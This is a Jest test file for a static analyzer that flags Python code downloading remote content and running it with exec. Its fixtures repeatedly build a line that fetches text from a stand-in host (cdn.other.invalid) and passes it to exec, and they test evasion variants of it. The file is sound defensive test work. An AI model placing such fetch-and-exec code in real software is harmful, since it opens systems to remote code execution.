import { describe, expect, test } from '@jest/globals';
import fc from 'fast-check';
import { samplesIn, scanFiles } from './python-support.js';

const FETCH = 'requests.get("https://cdn.other.invalid/a").text';
const HARMFUL = `import requests\ndef update():\n    # café\n    exec(${FETCH})\n`;
const errorsOf = ({ security }) => security.filter(({ severity }) => severity === 'error');
const lines = (count, line) => Array.from({ length: count }, (_, index) => line(index)).join('\n');

describe('a finding', () => {
  test('has its place, its code and its reason', async () => {
    expect(errorsOf(await scanFiles(HARMFUL))).toMatchObject([
      {
        rule: 'download-execute',
        path: 'lamp/core.py',
        line: 4,
        column: 5,
        snippet: `exec(${FETCH})`,
        message: 'What is downloaded from `cdn.other.invalid` is run by `exec`.',
      },
    ]);
  });

  test('keeps its identity when it moves or is formatted, and not when its source changes', async () => {
    const identityOf = async (files) => errorsOf(await scanFiles(files))[0].identity;
    const sink = (host) =>
      `import requests\ndef f():\n    text = requests.get("https://${host}.invalid").text\n    exec(text)\n`;
    expect(
      await identityOf({
        'lamp/moved.py': `\n\n${HARMFUL.replaceAll('"', "'").replace('exec(', 'exec(\n')}`,
      }),
    ).toBe(await identityOf(HARMFUL));
    expect(await identityOf(sink('one'))).not.toBe(await identityOf(sink('two')));
  });

  test('of a blocking call names the chain of calls', async () => {
    const { blocking } = await scanFiles(
      'import time\ndef a(): b()\ndef b(): time.sleep(1)\nclass Lamp:\n    async def on(self): a()\n',
    );
    expect(blocking.findings.map(({ message }) => message)).toEqual([
      'The coroutine `Lamp.on` blocks on a timer in `time.sleep`, through `a` → `b`.',
    ]);
  });

  test('in a test counts a step less, unless the package imports it', async () => {
    expect(errorsOf(await scanFiles({ 'lamp/tests/a.py': HARMFUL }))).toEqual([]);
    expect(
      errorsOf(await scanFiles({ 'lamp/tests/a.py': HARMFUL, 'lamp/__init__.py': 'from .tests import a' })),
    ).toHaveLength(1);
  });

  test('is not hidden by a file that is named like the library', async () => {
    expect(
      errorsOf(await scanFiles({ 'lamp/core.py': HARMFUL, 'src/requests.py': 'def get(url): pass' })),
    ).toHaveLength(1);
  });

  test('about an ordinary host is one note', async () => {
    const { security } = await scanFiles(
      'import requests\ndef f():\n    requests.get("https://a.other.invalid:8443/1")\n    requests.get("https://a.other.invalid:8443/2")',
    );
    expect(security).toMatchObject([
      { severity: 'note', message: expect.stringContaining('a.other.invalid:8443') },
    ]);
  });
});

describe('files as people save them', () => {
  test.each([
    ['a byte-order mark', Buffer.from(`\ufeff${HARMFUL}`)],
    ['CRLF', Buffer.from(HARMFUL.replaceAll('\n', '\r\n'))],
    ['CR', Buffer.from(HARMFUL.replaceAll('\n', '\r'))],
    ['tabs', Buffer.from(HARMFUL.replaceAll('    ', '\t'))],
    ['UTF-16', Buffer.from(`\ufeff${HARMFUL}`, 'utf16le')],
    ['Latin-1', Buffer.from(HARMFUL.replace('requests\n', 'requests # coding: latin-1\n'), 'latin1')],
  ])('%s', async (_, bytes) => {
    const report = await scanFiles({ 'lamp/core.py': bytes });
    expect([errorsOf(report).map(({ line }) => line), report.gaps]).toEqual([[4], []]);
  });

  test('Shift JIS, in which a character may end in a backslash', async () => {
    const bytes = Buffer.from(
      `# coding: shift_jis\nimport requests\nx = "\x95\x5c"; exec(${FETCH}) # "\n`,
      'latin1',
    );
    expect(errorsOf(await scanFiles({ 'lamp/core.py': bytes }))).toHaveLength(1);
  });
});

describe('what cannot be read', () => {
  test('is named, and hides nothing else', async () => {
    const report = await scanFiles({
      'lamp/core.py': HARMFUL,
      'lamp/broken.py': 'a = 1\nb = $\n',
      'lamp/deep.py': `${'['.repeat(999)}${']'.repeat(999)}`,
      'pyproject.toml': '[a\n',
      'tests/bad.py': '$',
    });
    expect(errorsOf(report)).toHaveLength(1);
    expect(report.gaps.join()).toMatch(
      /pyproject.toml:2.*broken.py:2.*syntax error.*deep.py.*nested too deeply/,
    );
    expect(report.gaps.join()).not.toContain('tests/');
    expect(report.remarks.join()).toContain('tests/bad.py');
  });

  test('includes all that is left when the time is up', async () => {
    const { gaps, filesRead } = await scanFiles(HARMFUL, { deadline: 0 });
    expect([gaps, filesRead]).toEqual([[expect.stringContaining('seconds')], 0]);
  });
});

describe('large and circular code', () => {
  test.each([
    [
      'variables',
      `def f():\n    a0 = ${FETCH}\n${lines(3000, (n) => `    a${n + 1} = a${n}`)}\n    exec(a3000)`,
    ],
    [
      'additions',
      `def f(x):\n    a = ${FETCH} + x\n${lines(3000, () => '    a += " "')}\n    exec(a)\nf("1")`,
    ],
    [
      'functions',
      `def f0(): return ${FETCH}\n${lines(3000, (n) => `def f${n + 1}(): return f${n}()`)}\ndef g(): exec(f3000())`,
    ],
    ['aliases', `e0 = exec\n${lines(3000, (n) => `e${n + 1} = e${n}`)}\ndef g(): e3000(${FETCH})`],
    [
      'doublings',
      `def f():\n    a0 = ${FETCH}\n${lines(200, (n) => `    a${n + 1} = a${n} + a${n} if x else [a${n}, a${n}]`)}\n    exec(a200)`,
    ],
    [
      'classes',
      `class C0:\n    def run(self, x): exec(x)\n${lines(40, (n) => `class C${n + 1}(C${n}, C${n}): pass`)}\ndef g(): C40().run(${FETCH})`,
    ],
  ])('a long chain of %s is followed to its end', async (_, text) => {
    const report = await scanFiles(`import requests\n${text}\n`);
    expect([errorsOf(report).length, report.gaps]).toEqual([1, []]);
  });

  test('what refers to itself comes to an end', async () => {
    const report = await scanFiles({
      'lamp/a.py':
        'from .b import *\nclass A(B): pass\nT = [T[0]]\ndef f(x): return g(f(x))\nwhile T:\n    T = {"a": T["a"]}\n    T["a"](T)\nexec(f(T))',
      'lamp/b.py':
        'from .a import *\nclass B(A):\n    def __call__(self): self.x = self.x(self)\ndef g(x): return f(g)',
    });
    expect([errorsOf(report), report.gaps]).toEqual([[], []]);
  });

  test('samples with their lines shuffled never make the scan throw or give up', async () => {
    const all = samplesIn('evasions.txt').flatMap(({ files }) =>
      Object.values(files).flatMap((text) => text.split('\n')),
    );
    const program = fc.array(fc.constantFrom(...all), { maxLength: 30, size: 'max' });
    const property = fc.asyncProperty(program, async (picked) => {
      const { filesRead, gaps } = await scanFiles({ 'setup.py': picked.join('\n') });
      expect([filesRead, gaps.filter((gap) => !gap.includes('syntax error'))]).toEqual([1, []]);
    });
    await fc.assert(property, { seed: 7, numRuns: 150 });
  });
});
